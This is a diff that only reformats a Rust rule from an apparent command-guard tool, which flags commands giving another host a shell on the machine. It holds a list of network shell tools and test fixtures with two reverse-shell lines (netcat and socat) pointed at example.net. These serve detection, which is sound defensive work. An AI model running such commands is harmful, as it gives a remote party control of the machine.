@@ -5,21 +5,41 @@ pub const RULE: Rule = Rule::ask("remote-shell", check)
     .doc("Joining a program to a socket, so that whoever is at the other end runs commands here.")
     .message("would give another host control of this machine: {command}")
     .safer("Use ssh, with the user's own keys, for remote access.")
-    .programs(&["nc", "nc.*", "ncat", "netcat", "socat", "sh -i", "bash -i", "zsh -i", "dash -i"])
-    .fires(&["nc -e /bin/sh example.net 4444", "socat TCP:example.net:4444 EXEC:bash"])
-    .passes(&["nc -z example.net 443", "socat TCP-LISTEN:8080,fork TCP:localhost:3000"]);
+    .programs(&[
+        "nc", "nc.*", "ncat", "netcat", "socat", "sh -i", "bash -i", "zsh -i", "dash -i",
+    ])
+    .fires(&[
+        "nc -e /bin/sh example.net 4444",
+        "socat TCP:example.net:4444 EXEC:bash",
+    ])
+    .passes(&[
+        "nc -z example.net 443",
+        "socat TCP-LISTEN:8080,fork TCP:localhost:3000",
+    ]);
 
 fn check(command: &Command) -> Option<Finding> {
-    let has_address = |kinds| command.args().iter().any(|arg| listed(kinds, &arg.to_ascii_lowercase()));
+    let has_address = |kinds| {
+        command
+            .args()
+            .iter()
+            .any(|arg| listed(kinds, &arg.to_ascii_lowercase()))
+    };
     let joins = match command.program() {
-        "socat" => has_address("exec:* system:* shell*") && has_address("tcp* udp* ssl* openssl* socks* proxy*"),
+        "socat" => {
+            has_address("exec:* system:* shell*")
+                && has_address("tcp* udp* ssl* openssl* socks* proxy*")
+        }
         shell if shell.ends_with("sh") => command.call_includes(opens_raw_socket),
-        _ => Cli::new(command).has("-e -c --exec --sh-exec --lua-exec") && has_address("*sh *sh*-i /* *cmd*"),
+        _ => {
+            Cli::new(command).has("-e -c --exec --sh-exec --lua-exec")
+                && has_address("*sh *sh*-i /* *cmd*")
+        }
     };
     joins.then(Finding::new)
 }
 
 fn opens_raw_socket(command: &Command) -> bool {
     let mut connections = command.effects_of(Class::Network);
-    connections.any(|effect| !effect.has(Mark::Loopback) && listed("tcp://* udp://*", &effect.target()))
+    connections
+        .any(|effect| !effect.has(Mark::Loopback) && listed("tcp://* udp://*", &effect.target()))
 }
